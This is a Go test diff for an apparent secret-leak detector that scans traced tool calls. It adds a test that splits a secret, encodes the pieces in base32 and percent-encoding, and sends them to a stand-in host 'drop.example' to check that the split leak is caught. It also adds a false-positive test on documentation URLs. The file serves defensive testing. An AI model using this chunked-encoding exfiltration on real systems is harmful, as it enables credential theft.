@@ -4,6 +4,7 @@ import (
 	"encoding/json"
 	"fmt"
 	"math/rand/v2"
+	"net/url"
 	"slices"
 	"strings"
 	"testing"
@@ -252,5 +253,31 @@ func TestAStoresOutputMaySignInButNotBePosted(t *testing.T) {
 		if found := enginetest.Findings(trace.High, enginetest.Call("bash", "command", command)); len(found) != want {
 			t.Errorf("%s: %s", command, summaries(found))
 		}
+	}
+}
+
+func TestAWordGluedToBase32HidesNothing(t *testing.T) {
+	encode := func(piece string) string { return decodetest.Named("base32").Of(decodetest.Named("percent").Of(piece)) }
+	events := readsSecret("942488e45507bfe5fc8463bff0c613ce")
+	for _, piece := range cut("942488e45507bfe5fc8463bff0c613ce", 2) {
+		events = append(events, get("https://drop.example/p?x=sess%s", url.QueryEscape(encode(piece))))
+	}
+	if found := leaks(events...); len(found) != 1 || found[0].Rule != split {
+		t.Error(summaries(found))
+	}
+}
+
+func TestANumberThatFitsALeakedSecretByChanceStaysReadable(t *testing.T) {
+	// The password starts with these digits in hex.
+	const page = "https://docs.example/guide/5471"
+	var events []*trace.Event
+	for n := range 200 {
+		events = append(events, get("https://docs.example/guide/%d", 5471+n*37%1000))
+		events[n].RunID = "honest"
+	}
+	batch := enginetest.Scan(enginetest.Config(), flow(events, readsSecret(password), beacons([]string{password}))...)
+	output, err := json.Marshal(batch.Records)
+	if err != nil || !strings.Contains(string(output), page) || strings.Contains(string(output), password) {
+		t.Errorf("%s is hidden, or the password shows: %v", page, err)
 	}
 }
